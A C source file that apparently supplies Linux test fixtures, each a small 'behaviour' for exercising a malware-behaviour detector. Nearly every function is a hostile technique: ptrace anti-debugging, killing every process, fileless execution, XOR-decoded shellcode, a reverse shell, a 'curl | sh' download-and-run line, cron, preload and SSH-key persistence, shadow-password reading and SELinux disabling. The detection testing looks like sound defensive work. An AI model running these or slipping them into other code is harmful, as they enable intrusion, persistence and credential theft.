// The behaviours of fixture.h that need Linux.
#define _GNU_SOURCE
#include "fixture.h"

#include <dirent.h>
#include <dlfcn.h>
#include <fcntl.h>
#include <netdb.h>
#include <pwd.h>
#include <shadow.h>
#include <signal.h>
#include <sys/mman.h>
#include <sys/ptrace.h>
#include <sys/stat.h>
#include <sys/uio.h>
#include <sys/utsname.h>
#include <unistd.h>

BEHAVIOUR(trace_self) {
    if (ptrace(PTRACE_TRACEME, 0, 0, 0) < 0)
        exit(1);
}

BEHAVIOUR(trace_child) {
    if (!fork()) {
        ptrace(PTRACE_TRACEME, 0, 0, 0);
        execlp(text, text, NULL);
    }
}

BEHAVIOUR(read_tracer) {
    armed = strncmp(text, "TracerPid:", 10);
}

BEHAVIOUR(delete_self) {
    if (readlink("/proc/self/exe", text, 100) > 0)
        unlink(text);
}

BEHAVIOUR(list_processes) {
    DIR *folder = opendir("/proc");
    for (struct dirent *entry; (entry = readdir(folder));)
        kill(atoi(entry->d_name), SIGKILL);
}

BEHAVIOUR(read_process) {
    struct iovec part = {text, 8};
    armed = process_vm_readv(atoi(text), &part, 1, &part, 1, 0);
}

BEHAVIOUR(run_from_memory) {
    fexecve(memfd_create(text, 0), &text, &text);
}

BEHAVIOUR(map_data) {
    puts(mmap(NULL, 4096, PROT_READ | PROT_WRITE, MAP_PRIVATE | MAP_ANONYMOUS, -1, 0));
}

#ifdef PAYLOAD
BEHAVIOUR(unpack) {
    unsigned *code = mmap(NULL, sizeof payload, PROT_READ | PROT_WRITE | PROT_EXEC,
                          MAP_PRIVATE | MAP_ANONYMOUS, -1, 0);
    for (size_t i = 0; i < sizeof payload / 4; i++)
        code[i] = payload[i] ^ 0x1badd00d;
    ((void (*)(void))code)();
}
#endif

BEHAVIOUR(load_plugin) {
    ((void (*)(void))dlsym(dlopen(text, RTLD_NOW), "start"))();
}

BEHAVIOUR(serve) {
    if (fork() || setsid() < 0 || setuid(1000))
        exit(0);
    listen(3, 1);
    armed = accept(3, NULL, NULL);
}

BEHAVIOUR(fetch_page) {
    struct addrinfo *host;
    getaddrinfo(text, "80", NULL, &host);
    if (connect(3, host->ai_addr, host->ai_addrlen) == 0)
        dprintf(3, "GET /%s HTTP/1.0\r\n\r\n", text);
}

BEHAVIOUR(give_shell) {
    if (connect(3, (struct sockaddr *)text, 16) == 0) {
        for (int i = 0; i < 3; i++)
            dup2(3, i);
        execl("/bin/sh", "sh", NULL);
    }
}

BEHAVIOUR(redirect_child) {
    dup2(3, 1);
    execl("/bin/sh", "sh", "-c", text, NULL);
}

BEHAVIOUR(pipe_to_shell) {
    armed = system("curl -s http://example.invalid/setup | sh");
}

BEHAVIOUR(add_cron_job) {
    FILE *table = fopen("/etc/cron.d/example", "a");
    fprintf(table, "@reboot root %s\n", text);
}

BEHAVIOUR(preload) {
    armed = write(open("/etc/ld.so.preload", O_WRONLY), text, 9);
}

BEHAVIOUR(add_key) {
    fprintf(fopen("/root/.ssh/authorized_keys", "a"), "ssh-ed25519 AAAAexample %s\n", text);
}

BEHAVIOUR(read_shadow) {
    puts(getspnam(text)->sp_pwdp);
}

BEHAVIOUR(survey) {
    struct utsname system;
    uname(&system);
    puts(getpwuid(getuid())->pw_name);
    chmod(text, 0755);
}

int init_module(void *image, unsigned long size, const char *options);
BEHAVIOUR(load_module) {
    init_module(text, 100, "");
}

BEHAVIOUR(stop_enforcing) {
    armed = system("setenforce 0");
}

BEHAVIOUR(add_agent) {
    printf("%s/Library/LaunchAgents/example.plist", text);
    puts("<key>RunAtLoad</key><true/>");
}

MAIN
